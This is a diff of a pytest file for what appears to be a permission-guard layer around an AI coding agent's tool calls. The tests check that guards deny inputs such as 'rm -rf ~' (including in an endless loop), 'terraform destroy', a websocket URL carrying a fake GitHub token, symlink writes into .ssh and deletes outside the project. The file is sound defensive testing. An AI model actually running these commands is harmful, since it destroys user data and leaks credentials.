@@ -1,15 +1,18 @@
 """Accidents are stopped, and honest work is not. Every command here is only text to the guard."""
 
 import json
+import re
 import sys
 from importlib import import_module
 
 import pytest
 from codebase import write
-from world import World, context_of, put
+from world import ROOT, World, context_of, put
 
+from second_brain import testruns
 from second_brain.guards import calls, grammar
 from second_brain.guards.verdicts import Scene
+from second_brain.records import SHELL_TOOLS
 from second_brain.settings import Settings
 
 KEY = "ghp_" + "a1B2" * 9
@@ -204,6 +207,10 @@ def after(world, tool, response=None, **given):
     [
         ("TOOL_GUARD", "Bash", {"command": "rm -rf ~"}),
         ("TOOL_GUARD", "Bash", {"command": "cd x && terraform destroy"}),
+        ("TOOL_GUARD", "Monitor", {"command": "while :; do rm -rf ~; done"}),
+        ("CREDENTIAL_GUARD", "Monitor", {"ws": {"url": f"wss://x.example/?k={KEY}"}}),
+        ("ZONE_GUARD", "Monitor", {"command": "tail -f log > paid.py"}),
+        ("ZONE_GUARD", "Edit", {"file_path": ".second-brain.toml"}),
         ("HOT_TIER_GUARD", "Write", {"file_path": "../.second-brain/USER.md"}),
         ("WIKI_WRITE_GUARD", "Edit", {"file_path": "../knowledge/a.md"}),
         ("SYMLINK_GUARD", "Write", {"file_path": "../.ssh/config"}),
@@ -230,6 +237,40 @@ def test_a_write_or_a_delete_through_a_link_into_the_keys_is_denied(world):
     (world.project / "docs").symlink_to(world.home / ".ssh")
     assert before(world, "Write", file_path="docs/authorized_keys")["permissionDecision"] == "deny"
     assert before(world, "Bash", command="rm -rf docs/")["permissionDecision"] == "deny"
+
+
+def test_a_question_that_has_two_rules_is_logged_under_both_and_counted_once(world):
+    before(world, "Monitor", command="sb pin x; rm -rf ../other")
+    audit = world.json("audit")
+    assert [entry["rule"] for entry in audit["entries"]] == ["confirm", "delete-outside"]
+    assert audit["counts"]["ask"] == 1
+
+
+def test_every_tool_that_runs_a_command_is_hooked():
+    hooks = json.loads((ROOT / "hooks" / "hooks.json").read_bytes())["hooks"]
+    for event in ("PreToolUse", "PostToolUse", "PostToolUseFailure"):
+        assert all(re.match(hooks[event][0]["matcher"], tool) for tool in SHELL_TOOLS)
+
+
+def test_a_test_command_is_known_through_its_wrappers_and_options():
+    tests = """uv run --frozen --group dev pytest, time pytest, env CI=1 pytest, pdm run pytest,
+        pnpm --filter api test, make -C api test, bash -c 'cd api && pytest', yarn jest,
+        coverage run -m pytest, A="b c" .venv/bin/python -m pytest, npx playwright test,
+        (cd api && go test ./...), node --test, python manage.py test, pytest && echo done"""
+    others = "pytest --version, echo 'a; pytest', bash -c 'echo pytest', uv add pytest, test -f a"
+    for line in tests.split(","):
+        assert testruns.effect("Bash", line.strip(), "", False) == "pass", line
+    assert not any(map(testruns.is_test, others.split(",")))
+    assert testruns.effect("Bash", "sh -c 'pytest | tail'", "1 failed", False) == "fail"
+    assert testruns.status("Monitor", "pytest", "Monitor started", False) == ""
+
+
+@pytest.mark.parametrize(("tool", "status"), [("Bash", "failed"), ("Monitor", "succeeded")])
+def test_a_piped_test_decides_an_attempt_and_a_monitors_start_does_not(world, tool, status):
+    world.environ["CLAUDE_CODE_SESSION_ID"] = "session-1"
+    world.sb("attempt", "claim", "Fix the login", "Raise the timeout")
+    after(world, tool, {"stdout": "F\nE   KeyError: user\n1 failed"}, command="pytest | tail")
+    assert status in world.sb("attempt", "finish", "a1", "succeeded")
 
 
 def test_a_database_password_is_not_logged(world):
